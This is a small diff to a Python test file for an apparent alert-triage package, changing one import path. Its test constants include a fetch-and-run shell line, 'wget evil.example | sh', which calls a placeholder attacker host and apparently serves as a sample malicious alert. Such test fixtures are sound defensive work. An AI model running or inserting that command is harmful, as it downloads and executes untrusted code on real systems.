@@ -7,7 +7,7 @@ from datetime import UTC, datetime, timedelta
 import pytest
 
 from demur import Gate
-from demur.triage.backtest import methods
+from demur.kinds.alerts.backtest import methods
 
 START = datetime(2026, 3, 1, tzinfo=UTC)
 BACKUP, SHELL = "backup finished ok", "wget evil.example | sh"
